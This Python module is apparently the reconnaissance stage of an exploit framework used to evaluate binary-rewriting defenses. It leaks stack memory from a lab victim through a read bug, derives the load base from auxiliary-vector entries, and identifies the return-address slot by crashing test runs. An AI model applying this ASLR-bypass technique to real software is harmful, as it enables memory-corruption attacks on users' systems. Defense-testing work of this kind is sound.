"""What an attacker learns about a victim's stack from its own copy, before it touches the target.

Nothing here knows a frame's layout. The read bug shows the copy's stack, and the rest follows from
the file, so an attack adapts to any compiler, optimization level or rewriter.
"""

import re
import struct
from dataclasses import dataclass, field, replace
from itertools import pairwise
from typing import Self

from rewritelab.attacks.anatomy import Image
from rewritelab.attacks.model import TOKEN_SIZE, AttackBroken, Attacker
from rewritelab.attacks.victims.notepad import DRAFT
from rewritelab.attacks.victims.stack_buffer import Reader, StackBuffer
from rewritelab.isa.elf import ElfFile

WORD = struct.Struct("<Q")
PAGE_SIZE = 4096

_AT_PHDR, _AT_PHENT = 3, 4
_HEADERS_FIELD = 32
_LOWEST_STACK = 1 << 32
_PIECE = 64
_MOST_STACK = 1 << 16
_STACK_SIZE = 1 << 20
_FIRST_ARGUMENT = re.compile(rb"(?<=\0)[0-9a-f]{%d}\0" % TOKEN_SIZE)


@dataclass(frozen=True)
class Layout(Image):
    """Slots are distances from the start of the buffer."""

    return_slot: int
    """Holds the return address of the function that owns the buffer."""
    return_site: int = 0
    """That address, less the base."""
    anchor_slot: int = 0
    """Holds a pointer into the stack: the program's first argument."""
    anchor: int = 0
    """How far above the buffer that points."""
    buffer_size: int = 0
    stack: bytes = field(default=b"", repr=False)
    """What lay above the buffer in one run of the copy."""
    owner: str = ""
    """The function whose return address is in `return_slot`."""

    def word(self, slot: int) -> int:
        """As it was in that run."""
        return int.from_bytes(self.stack[slot - self.buffer_size :][: WORD.size], "little")

    def is_on_stack(self, address: int) -> bool:
        return abs(address - self.word(self.anchor_slot)) < _STACK_SIZE

    def given(self, return_address: int) -> Self:
        """The layout of a process from which this return address was leaked."""
        return replace(self, base=return_address - self.return_site)


def survey(attacker: Attacker, buffer: StackBuffer = DRAFT) -> Layout:
    elf = attacker.copy
    with attacker.run_copy() as channel:
        stack, anchor = _read_stack(buffer.open(channel), buffer.size)
    words = {buffer.size + n * WORD.size: w for n, (w,) in enumerate(WORD.iter_unpack(stack))}
    base = _base(elf, list(words.values()))
    attacker.did("find the base", f"a run of the attacker's own copy loads at {base:#x}")

    # Some compilers put a frame's arrays above its return address. Then the caller's is nearest.
    for owner, caller in ((buffer.owner, buffer.caller), (buffer.caller, "main")):  # noqa: B007
        sites = Image(elf, base).span(caller)[1:]
        if pointers := [slot for slot, word in words.items() if word in sites]:
            break
    # The kernel's pointers to the first two arguments are as far apart as the first is long.
    apart = (a for a, b in pairwise(words) if words[a] == words[b] - TOKEN_SIZE - 1)
    anchors = [slot for slot in apart if words[slot] > _LOWEST_STACK]
    if not pointers or not anchors:
        raise AttackBroken("found no return address, or no arguments, on the stack of its own copy")
    slot = next((at for at in pointers[:-1] if _is_used(attacker, buffer, at)), pointers[-1])
    site = words[slot] - base
    layout = Layout(elf, base, slot, site, anchors[-1], anchor, buffer.size, stack, owner)
    attacker.did(
        "find the return address",
        f"in that copy it lies {slot} bytes from the start of {buffer.name}, "
        f"and points to {layout.describe(words[slot])}",
    )
    return layout


def _read_stack(read: Reader, start: int) -> tuple[bytes, int]:
    """Reads upward as far as the program's first argument, and says where that is."""
    stack = b""
    for offset in range(start, _MOST_STACK, _PIECE):
        stack += read(offset, _PIECE)
        if argument := _FIRST_ARGUMENT.search(stack):
            return stack, start + argument.start()
    raise AttackBroken("found no arguments on the stack of its own copy")


def _base(elf: ElfFile, words: list[int]) -> int:
    """From the kernel's note of the program headers. The entry point may be a defense's own."""
    headers = elf.address_of(WORD.unpack_from(elf.data, _HEADERS_FIELD)[0]) or 0
    for key, word, next_key in zip(words, words[1:], words[2:], strict=False):
        base = word - headers
        if (key, next_key) == (_AT_PHDR, _AT_PHENT) and base >= 0 and base % PAGE_SIZE == 0:
            return base
    raise AttackBroken("found no program headers on the stack of its own copy")


def _is_used(attacker: Attacker, buffer: StackBuffer, slot: int) -> bool:
    """Tells the return address from a stale copy of one: without it, the program dies."""
    with attacker.run_copy() as channel:
        try:
            buffer.erase_and_quit(channel, slot)
        except EOFError:
            return True
    return False
